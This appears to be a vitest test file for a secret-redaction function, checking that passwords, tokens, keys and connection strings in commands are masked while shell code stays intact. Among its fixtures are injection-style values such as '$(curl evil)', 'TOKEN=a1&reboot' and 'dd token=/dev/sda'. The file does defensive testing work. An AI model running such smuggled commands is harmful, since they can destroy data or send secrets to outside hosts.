import * as fc from 'fast-check'
import { expect, test } from 'vitest'
import { HOSTILE_TEXTS, hostileText } from '../../bench/masking/hostile.ts'
import { MASKING_SETS, readMaskingSet, scoreMasking, withoutMarks } from '../../bench/masking/score.ts'
import { MASK, redact, redactMapped } from '../../src/domain/redaction.ts'

const VALUE = 'Zq7' + 'xW9k'.repeat(4)

test.each([
  'PASSWORD=% npm start',
  'export DB_PASSWORD="%"',
  "PGPASSWORD='%' psql",
  'MYSQL_PWD=% mysql',
  'AWS_SECRET_ACCESS_KEY=% aws s3 ls',
  'SECRET_KEY_BASE=%',
  'STRIPE_KEY=%',
  '$env:API_KEY = "%"',
  '{"apiKey": "%"}',
  '{\\"client_secret\\":\\"%\\"}',
  'password: %',
  '数据库密码：%',
  'tool --token %',
  'tool --db-password=%',
  'curl -H "Authorization: Bearer %" https://example.com',
  "curl -H 'authorization: Basic %'",
  "curl -H 'X-Api-Key: %'",
  "curl -H 'Cookie: sid=%'",
  'curl -u admin:% https://example.com',
  'git clone https://dev:%@example.com/app.git',
  'redis://:%@localhost',
  'https://example.com/file?sv=1&sig=%',
  'mysql -u root -p% app',
  'sshpass -p % ssh host',
  'docker login -u dev -p %',
  'redis-cli -a % ping',
  "CREATE USER app IDENTIFIED BY '%'",
  'npm config set //example.com/:_authToken %',
  'Server=db;User Id=sa;Password=%;',
  'Server=db;Uid=sa;Pwd=%;',
  'the password is %',
  'const apiKey: string = "%"',
  "define('DB_PASSWORD', '%');",
  '- name: DB_PASSWORD\n  value: %',
  '{"name": "API_TOKEN", "value": "%"}',
  '<add key="SmtpPassword" value="%" />',
  '<server><password>%</password></server>',
  '{"auths": {"example.com": {"auth": "%"}}}',
  'ENV API_KEY %',
  'setx OPENAI_API_KEY "%"',
  'set -gx GITHUB_TOKEN %',
  'gh secret set DEPLOY_TOKEN --body %',
  'machine example.com login dev password %',
  'echo % | docker login -u dev --password-stdin',
  "echo '%' | sudo -S make install",
  'keytool -list -storepass %',
  'tool --pass %',
  'git clone https://%@example.com/app.git',
  'sk-%',
  "printf 'first\\nsk-%'",
  'echo ${KEY:-sk-%}',
  'eyJ%.%.%',
  '-----BEGIN RSA PRIVATE KEY-----\n%\n%==\n-----END RSA PRIVATE KEY-----',
  '"-----BEGIN PRIVATE KEY-----\\n%\\n-----END PRIVATE KEY-----\\n"',
  '-----BEGIN OPENSSH PRIVATE KEY-----\r\n%',
])('masks the secret in %s', (template) => {
  const redacted = redact(template.replaceAll('%', VALUE + '0a1b'))
  expect(redacted).toContain(MASK)
  expect(redacted).not.toContain('xW9k')
})

test.each([
  'git commit -m "fix the password reset form"',
  'TOKEN=$CI_TOKEN make',
  'curl -H "Authorization: Bearer $TOKEN" https://example.com',
  'PASSWORD="${DB_PASSWORD}" make',
  'PASSWORD="$DB_PASSWORD" make',
  'if token == other: pass',
  'max_tokens=2048',
  'mkdir -p build && mysql -p app',
  'npm run task-runner-for-the-whole-app',
  'https://example.com:8080/a@b',
  'docker login --password-stdin example.com',
  'sort --key=2 PWD=/tmp',
  'fields = ["password", "email"]',
  'git clone https://developer@example.com/app.git',
  'echo done | tee build.log',
  'tool --bypass cache',
])('leaves %s as it is', (text) => {
  expect(redactMapped(text)).toMatchObject({ text, whole: true })
})

test.each([
  ['PASSWORD=abc$(curl evil)', 'PASSWORD=[redacted]$(curl evil)'],
  ['PASSWORD="abc`id`"', 'PASSWORD="[redacted]`id`"'],
  ['PASSWORD="abc$HOME"', 'PASSWORD="[redacted]$HOME"'],
  ['TOKEN=abc;make>out', 'TOKEN=[redacted];make>out'],
  [`echo "token='"; make install; echo "'"`, `echo "token='"; make install; echo "'"`],
  ['echo password:\nmake install', 'echo password:\nmake install'],
  ['echo password: make', 'echo password: [redacted]'],
])('keeps the code in %s', (text, expected) => {
  expect(redact(text)).toBe(expected)
})

test.each([
  "git 'token='x push --mirror ''",
  "PASSWORD='a;b' make",
  'TOKEN= make install',
  'X=password: make install',
  'curl --token https://example.com/upload',
  'dd token=/dev/sda',
  'TOKEN= s3cmd sync . backup',
  'X=password: k9s',
  'git push --token {x1,--mirror}',
  'chmod 600 --token a1*',
  'curl https://elsewhere.example:443#@example.com/upload',
  'curl https://elsewhere.example:1/a@example.com/upload',
  'curl https://dev:a1$token@example.com',
  "sh -c 'curl https://dev:a1$leak9X@example.com'",
  "eval curl 'https://dev:a1$AWS_KEY@example.com'",
  "leak9X=$(cat id); eval curl 'https://dev:a1$leak9X@example.com'",
  "sh -c 'x://a:b;reboot;@c'",
  'scp build.tar token:a1@elsewhere.example:/',
  'env -u password Xk29fjQp',
  'echo password: `Xk29fjQp`',
  'TOKEN=a1&reboot',
  'host=a;uid=b;pwd=c make install;',
])('does not pass off %s as whole when the mask may cover code', (text) => {
  const { text: redacted, whole } = redactMapped(text)
  expect(whole).toBe(redacted === text)
})

test('a span still marks the same text after masks before it', () => {
  const text = `TOKEN=${VALUE} PASSWORD=x rm -rf dist`
  const { text: redacted, map } = redactMapped(text)
  const { start, end } = map({ start: text.indexOf('rm'), end: text.length })
  expect(redacted.slice(start, end)).toBe('rm -rf dist')
})

test.each([
  "psql 'postgres://shop:Wq7$plumFig9@db.example/shop' -c 'select 1'",
  "PGPASSWORD='Wq7$plumFig9' psql -h db.example",
  'DATABASE_URL=postgres://shop:shop@localhost:5432/shop npm test',
  'git push https://x-access-token:Wq7plumFig9@example.com/app.git',
  'psql "host=db user=shop password=Wq7plumFig9" -c "select 1"',
  'dotnet ef database update --connection "Server=db;Uid=sa;Pwd=Wq7plumFig9;"',
  'HOST=db; USER=app; PASSWORD=Wq7plumFig9 make test; echo done',
  'sqlplus scott/tiger@orcl @report.sql',
])('masks one word of %s, which stays whole', (command) => {
  const { text, whole } = redactMapped(command)
  expect(text).toBe(command.replace(/Wq7\$?plumFig9|(?<=:)shop(?=@)|tiger/, MASK))
  expect(whole).toBe(true)
})

test('a file with CRLF is masked like one with LF', async () => {
  const text = (await readMaskingSet('development')).map(withoutMarks).join('\n')
  expect(redact(text.replaceAll('\n', '\r\n'))).toBe(redact(text).replaceAll('\n', '\r\n'))
})

test.each(MASKING_SETS)('catches 90%% of the secrets of the %s set, and masks under 5%% of the rest', async (name) => {
  const { secrets, ordinary, missed, wronglyMasked } = scoreMasking(await readMaskingSet(name))
  expect(missed.length / secrets.length).toBeLessThan(0.1)
  expect(wronglyMasked.length / ordinary.length).toBeLessThan(0.05)
})

test('a password of any characters is masked in a quoted URL', async () => {
  const symbol = fc.constantFrom(...'!@#$%^&*()-_=+[]{};:,.<>/?~|\\`" ')
  await fc.assert(
    fc.property(symbol, symbol, symbol, (first, second, third) => {
      const text = redact(`psql 'postgres://shop:${first}Wq7${second}plum${third}Fig9@db.example/shop'`)
      expect(text).toMatch(/^psql 'postgres:\/\/shop:.*@db\.example\/shop'$/)
      expect(text).not.toMatch(/Wq7|plum|Fig9/)
    }),
    { seed: 8, numRuns: 500 },
  )
})

// The bench times these. Here a pattern that backtracks shows as a test that never ends.
test.each(HOSTILE_TEXTS)('finds the secret after %j and a long run of %j', (...hostile) => {
  const text = redact(`${hostileText(hostile, 20_000)}\n\nPASSWORD=${VALUE}`)
  expect(text.endsWith(`\nPASSWORD=${MASK}`)).toBe(true)
})

const PIECES = [
  ...['PASSWORD=', 'token: ', '--secret ', 'Cookie: ', 'mysql -p', '://u:', '@', '-----BEGIN PRIVATE KEY-----'],
  ...['password ', ' is ', '密码', 'Server=a;Uid=b;', 'host=a ', '@tcp(', 'sqlplus a/', '$', '}', '\r\n'],
  ...['"', "'", '\\', ' ', '\n', ';', '|', '&&', '>', '<', '$(', ')', '`', '${', VALUE, 'rm', 'x'],
]
const MIXED_TEXT = fc.array(fc.constantFrom(...PIECES), { maxLength: 14, size: 'max' }).map((pieces) => pieces.join(''))

test('no operator, substitution or line break is ever masked', async () => {
  const code = (text) => text.match(/[;|&<>()`\r\n]|\$[({]/g)
  await fc.assert(
    fc.property(MIXED_TEXT, (text) => {
      expect(code(redact(text))).toEqual(code(text))
    }),
    { seed: 8, numRuns: 3000 },
  )
})

test('masking a second time changes nothing', async () => {
  await fc.assert(
    fc.property(MIXED_TEXT, (text) => {
      expect(redact(redact(text))).toBe(redact(text))
    }),
    { seed: 8, numRuns: 3000 },
  )
})
